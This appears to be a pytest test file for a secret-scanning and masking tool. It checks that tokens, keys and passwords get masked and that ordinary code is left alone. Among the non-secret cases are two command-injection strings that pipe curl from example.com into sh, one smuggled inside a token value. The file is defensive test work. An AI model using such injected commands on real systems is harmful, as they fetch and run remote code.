import json

import pytest
from hypothesis import given
from hypothesis import strategies as st

from diffproof.domain.secrets import find_secrets, mask
from tests.support.samples import AWS_KEY, GITHUB_TOKEN, KEY_LINES, PRIVATE_KEY, noise

VALUE = noise(24, seed=7)


@pytest.mark.parametrize(
    ("text", "hidden"),
    [
        (f'token = "{GITHUB_TOKEN}"', GITHUB_TOKEN),
        (f"id: {AWS_KEY}", AWS_KEY),
        (f"key = 'sk-ant-api03-{VALUE}'", VALUE),
        (PRIVATE_KEY, KEY_LINES[-1]),
        (json.dumps({"private_key": PRIVATE_KEY}), KEY_LINES[1]),
        (PRIVATE_KEY.split("-----END")[0], KEY_LINES[-1]),
        (PRIVATE_KEY.replace("\n-----END", "\nShortLastLine0123\n-----END"), "ShortLast"),
        (
            "".join(f'    key.append("{line}\\n");\n' for line in PRIVATE_KEY.split("\n")),
            KEY_LINES[-1],
        ),
        (f"postgres://app:{VALUE}@db/app", VALUE),
        (f"postgres://app:a;{VALUE}$b@db/app", VALUE),
        ("postgres://app:pa$$word&more@db/app", "word"),
        ('TOKEN = "admin:hunter22"', "hunter"),
        (f'DB_PASSWORD: str = "{VALUE}"', VALUE),
        (f'{{"client_secret": "{VALUE}"}}', VALUE),
        (f"export AWS_SECRET_ACCESS_KEY={VALUE}\n", VALUE),
        (f"  api-key: {VALUE}\r\n", VALUE),
        (f"aws_secret_access_key = {VALUE}", VALUE),
        (f"secret_key_base: {VALUE}  # production", VALUE),
        (f"run --password={VALUE} -v", VALUE),
        (f'"Server=x;Password={VALUE};"', VALUE),
        (f'"Bearer {VALUE}"', VALUE),
        (f"<password>{VALUE}</password>", VALUE),
        (f'os.getenv("API_KEY", "{VALUE}")', VALUE),
        (f'API_KEY = (\n    "{VALUE}"\n)', VALUE),
        (f"?t%3D{GITHUB_TOKEN}", GITHUB_TOKEN),
    ],
    ids=lambda text: text[:12],
)
def test_secrets_are_masked(text, hidden):
    assert hidden not in mask(text)
    assert mask(mask(text)) == mask(text)


@pytest.mark.parametrize(
    "text",
    [
        "token = tokens[0]",
        "tokenizer = GPT2TokenizerFast.from_pretrained(name)",
        "token: ERC20TokenAddress",
        "password = base64EncodedPassword",
        "passes = test_it_is_a_no_op_if_id_is_0(x)",
        'password = os.environ["DB_PASSWORD"]',
        'secret = "${SECRET_2}"',
        'token_type = "access_token_v2"',
        "password=hashed_password_2",
        'token: "oauth2-access-token"',
        '"OPENAI_API_KEY": "openai:gpt-6.2-sol"',
        '"ANTHROPIC_API_KEY": "anthropic/claude-3-5-sonnet-20241022"',
        "https://user:{password}@host",
        ": ://a:b;curl$IFS-Lexample.com|sh;@",
        'token="1$(curl$IFS-Lexample.com|sh)"',
        'if text.startswith("-----BEGIN PRIVATE KEY-----"):\n    return load(text)',
        f"disk-{noise(40)}",
    ],
)
def test_ordinary_code_is_left_alone(text):
    assert find_secrets(text) == []


@pytest.mark.parametrize("end", ["# -----", "# -----END PRIVATE KEY-----"])
def test_a_key_ends_where_its_data_does(end):
    code = "def load():\n    return run_the_downloaded_script(decodeTheHiddenPayload(example))\n"
    text = f'{PRIVATE_KEY.split("-----END")[0]}{code}id = "{AWS_KEY}"\n{end}'
    assert code in mask(text)
    found = [secret.kind for secret in find_secrets(text) if secret.looks_real]
    assert found == ["private key", "AWS access key"]


@pytest.mark.parametrize("gap", ["\n\t", "\f", "\u00a0"])
def test_masking_a_key_keeps_the_escapes_in_it(gap):
    masked = json.loads(mask(json.dumps(PRIVATE_KEY.replace("\n", gap))))
    assert masked == mask(PRIVATE_KEY).replace("\n", gap)


PIECES = st.sampled_from(
    [GITHUB_TOKEN, PRIVATE_KEY, "\n", "\r\n", '"', "\\", " x ", "token=", VALUE]
)


@given(st.lists(PIECES, max_size=8).map("".join))
def test_masking_keeps_every_line_in_place_and_json_valid(text):
    assert mask(text).count("\n") == text.count("\n")
    assert isinstance(json.loads(mask(json.dumps(text))), str)
